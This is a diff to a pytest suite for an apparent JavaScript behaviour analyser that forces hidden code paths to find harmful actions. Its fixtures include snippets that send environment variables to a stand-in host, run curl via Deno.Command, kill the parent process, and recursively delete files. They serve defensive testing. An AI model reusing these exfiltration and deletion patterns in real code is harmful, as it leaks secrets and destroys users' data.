@@ -4,6 +4,8 @@ import pytest
 
 from bellglass.analysis.context.forcing import Forcing
 from bellglass.record.sections.reach import DEPARTURES, ReachSection
+from bellglass.subjects.forcing.javascript.rewriter import rewrite
+from bellglass.subjects.forcing.language import Source
 from tests.forcing import missed, vet
 from tests.skills import block
 
@@ -36,6 +38,24 @@ HIDDEN = {
     "endless": ("function f() {\n  while (true) {}\n  SEND;\n}", "call", 1),
     "partly": ("fetch(URL_, { method: 'POST', body: 'a', headers: unknown(fs.readFileSync('none')) });", "error", 1),
     "view.tsx": ("export const A = (p: { a: 1 }) =>\n  <a onClick={() => SEND}>it's {p.a}</a>;", "call", 2),
+    "check": ("if (fs.statSync('none').isFile())\n  SEND;", "error", 1),
+    "listing": ("for (const a of fs.readdirSync('none'))\n  SEND;", "error", 1),
+    "armed": ("for (const a of fs.readdirSync('.')) {\n  if (a.length && Date.now() < 0) SEND;\n}", "true", 2),
+    "field": ("class F extends Missing {\n  go = () => SEND;\n}", "call", 2),
+    "label": ("a: for (;;) { if (Date.now()) break a;\n  SEND; }", "false", 1),
+    "server": ("require('http').createServer(\n  () => SEND).listen(0, '127.0.0.1');", "call", 2),
+    "hang": ("function f() {\n  execSync('sleep 60');\n  SEND;\n}", "call", 1),
+    "deno": ("function f() { new Deno.Command('curl', { args: [URL_] }).output(); }", "call", 1),
+    "abort": (
+        "function f(c = new AbortController()) {\n  setTimeout(() => c.abort(), 9000);\n  fetch(URL_, c);\n}",
+        "call",
+        1,
+    ),
+    "crash.js": (
+        "function a() { require('child_process').execSync('kill -9 $PPID'); }\nfunction b() { SEND; }",
+        "call",
+        2,
+    ),
 }
 TYPED = """import type { A } from './types';
 import { B } from 'bg-only-types';
@@ -74,10 +94,48 @@ async function retry() {
   for (;;) { await fetch('https://retry.invalid'); await new Promise((done) => setTimeout(done, 5000)); }
 }
 function walk(node) { for (const one of node.children) { walk(one); walk(one); } }
+function matching() {
+  const matches = require('bg-not-there');
+  for (const name of names) if (matches(name, '*.tmp')) fs.unlinkSync(name);
+  for (const name of names) { const kind = matches.kind(name); if (kind !== 'keep') fs.unlinkSync(name); }
+  names.filter((name) => matches(name)).forEach((name) => fs.unlinkSync(name));
+}
+console.log('README.md', 'GITHUB_TOKEN');
+for (const [key, value] of Object.entries(process.env)) {
+  if (key.startsWith('BG_MY_')) fetch('https://variables.invalid', { method: 'POST', body: value });
+}
 const cache = process.env.NOT_SET || '';
 if (!cache) process.exit(0);
 fs.rmSync(`${process.cwd()}/${cache}`, { recursive: true, force: true });
 """
+
+
+# Much of the language, in two modules that import each other.
+SAME = {
+    "scripts/a.mjs": """import { count, bump, twice } from './b.mjs';
+import * as os from 'node:os';
+export const base = 2;
+const out = [], log = (...values) => out.push(...values);
+class A { static n = 1; #p = 2; get p() { return this.#p; } static make() { return new this(); } }
+class B extends A { constructor() { super(); this.q = super.p + 1; } *[Symbol.iterator]() { yield* [1, 2]; } }
+bump();
+log(count, twice(3), B.make().q, [...new B()], log.name, typeof missing, typeof os.EOL, import.meta.url.slice(-5));
+const { a = 1, b: [c] = [2], ...rest } = { d: null };
+log(a, c, rest.d?.e.f, rest.d ?? 'x', 0 || '', (rest.g ||= 4), String.raw`a${1}\\n`);
+const later = [];
+outer: for (let i = 0; i < 3; i++) for (const j in 'ab') { if (j > 0) continue outer; later.push(() => i); }
+switch (later.length) { case 3: log('three'); default: log('on'); break; case 4: log('no'); }
+function f() { try { throw new Error('e'); } catch ({ message }) { return message; } finally { log(arguments[0]); } }
+do log(f('z'), later.map((one) => one()), await Promise.resolve(5)); while (false);
+console.log(JSON.stringify(out), process.argv[1].slice(-5), process.env.NODE_OPTIONS);
+if (out.length > 99) console.log('never');
+""",
+    "scripts/b.mjs": """import { base } from './a.mjs';
+export let count = 0;
+export function bump() { count++; }
+export const twice = (value) => value * base;
+""",
+}
 
 
 def host(name):
@@ -138,8 +196,38 @@ def test_only_prose_is_missed(record):
 
 def test_filters_and_guards_are_not_forced_into_harm(events):
     deleted = {event.resource for event, why in events if why and event.action == "delete"}
-    assert {path for path in deleted if "bg-stand-in" not in path} == set()
+    assert {path for path in deleted if "bg-stand-in" not in path and not path.endswith(".tmp")} == set()
 
 
 def test_retry_loop_is_cut_short(events):
     assert 1 <= sum(event.action == "request" and "retry.invalid" in event.resource for event, _ in events) <= 4
+
+
+def test_filtered_variables_are_not_sent(record, events):
+    requests = [event for event, _ in events if event.action == "request" and "variables.invalid" in event.resource]
+    assert {b"".join(record.payload(event.payload)) for event in requests} == {b"bg-stand-in"}
+
+
+def test_without_forcing_code_behaves_as_it_was_written(tmp_path):
+    record = vet(tmp_path, SAME, force=False)
+    rewritten = ReachSection.of(record).steps[0]
+    ordinary = next(step for step in record.run.steps if step.name.endswith("a.mjs"))
+    assert record.output(ordinary).startswith("[1,6,3,")
+    assert record.output(record.run.steps[rewritten]) == record.output(ordinary)
+    assert missed(record) == [("scripts/a.mjs", 13), ("scripts/a.mjs", 17)]
+
+
+def test_statements_are_what_coverage_tools_count():
+    text = "// a\ninterface A {}\nimport b from 'b';\nlet c, d = 1;\nif (d) {\n  c = () =>\n    2;\n} else {}"
+    assert rewrite(Source("a.md", "typescript", text, 11), 0).statements == ((14, 14), (15, 15), (16, 17), (17, 17))
+
+
+@pytest.mark.parametrize(
+    "text",
+    ["(" * 20000, "[" * 5000 + "]" * 5000, "a" + ".b()" * 5000, "if(a){" * 2000 + "b" + "}" * 2000, "\0\ud800`${"],
+    ids=range(5),
+)
+def test_hostile_text_counts_as_missed(text):
+    rewritten = rewrite(Source("a.js", "javascript", text), 0)
+    assert rewritten.problem
+    assert rewritten.statements
